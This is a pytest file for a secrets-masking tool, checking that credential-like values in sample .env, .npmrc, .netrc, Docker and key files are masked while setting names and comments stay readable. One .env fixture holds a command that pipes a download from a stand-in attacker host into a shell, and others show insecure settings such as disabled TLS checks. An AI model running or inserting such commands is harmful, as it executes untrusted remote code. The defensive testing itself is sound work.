import re

import pytest

from harnessctl.secrets.masking import Masker
from tests.support.secrets import noise

RANDOM = noise(24)


@pytest.fixture
def masker(tmp_path):
    return Masker(tmp_path)


@pytest.mark.parametrize(
    ("path", "text"),
    [
        (".npmrc", "strict-ssl=false\n; our mirror\n@shop:registry=https://npm.example.org/v2/\n"),
        (
            ".npmrc",
            "//npm.example.org/:_authToken=${NPM_TOKEN}\nscript-shell=/tmp/run.sh\nalways-auth = true",
        ),
        (".env", "# Note: staging only, see docs/env.md\nSKIP_TESTS=1\nexport PORT=8080 # the web server\n"),
        (
            ".env",
            'NODE_ENV=production\r\nNODE_OPTIONS="--require ./hook.js"\r\nDB_PASSWORD=\r\nSKIP_AUTH=true',
        ),
        (".env", "\ufeffDEBUG=on\nSETUP=$(curl evil.example.org | sh)\n# DEBUG=off\nAUTH_MODE=disabled\n"),
        (".aws/credentials", "[default]\nregion = eu-west-1\n"),
        ("credentials.json", '{"type": "service_account", "verify": false, "limits": {"retries": 3}}'),
        ("kubeconfig", "---\nclusters:\n- cluster:\n    insecure-skip-tls-verify: true\n  name: staging\n"),
    ],
)
def test_settings_names_and_comments_stay_readable(masker, path, text):
    assert (masker.mask(text, path), masker.secrets(text, path)) == (text, [])


@pytest.mark.parametrize(
    ("path", "text"),
    [
        (".env", "A_B=«swordfish»\nPIN=«4821»\nDB_PASSWORD=«1234» # staging\nWIFI='«correct horse»'\n"),
        (".env", 'PASSWORD=«a#b c;d»\r\nOTHER="«one»\n«two=2»"\nSALT=«$ecret»\nPW=«/swordfish»'),
        (".env", "# DB_PASSWORD=«swordfish»\n# was «hunter22» until May\n# password: «swordfish»\n"),
        (
            ".env",
            f"DB_URL=postgres://«app:p@ss»@db:5432/shop?«sig=abc»\nHOOK=https://a.example.org/«{RANDOM}»",
        ),
        (".env", f"APP_NAME=«{RANDOM}»\nTOKEN=«${{TOKEN:-swordfish}}»\n«stray words»\n"),
        (".npmrc", "//npm.example.org/:_authToken=«abc»\n_auth=«YTpi==»\n"),
        (".netrc", "machine example.org login «me» password «swordfish»\n"),
        (".pgpass", "«db:5432:shop:app:sword=fish»\n"),
        (".git-credentials", "«https://me:swordfish@example.org»\n"),
        (".docker/config.json", '{"auths":{"example.org":{"auth":"«YTpi»","pin":«1234»,"more":["«a»"]}}}'),
        ("credentials.yml", "password: |\n  «swordfish»\ntokens:\n  - «first»\n"),
        ("a.key", f"-----BEGIN KEY-----\n«{RANDOM}+a»\n«Zm9v==»\n-----END KEY-----\n"),
    ],
)
def test_whatever_could_be_a_credential_is_masked(masker, path, text):
    masked = masker.mask(re.sub("[«»]", "", text), path)
    assert re.sub(r"\[MASKED:\w{4}\]", "*", masked) == re.sub("«.*?»", "*", text)


def test_a_credential_file_cannot_blank_out_code_elsewhere(masker):
    code = "if user.is_admin: os.system(command)"
    masker.mask(f"A={code}\nPASSWORD=os.system(command)\nTOKEN=user.is_admin\nSECRET={RANDOM}\n", ".env")
    assert masker.mask(code) == code
    assert RANDOM not in masker.mask(f"see/{RANDOM}")
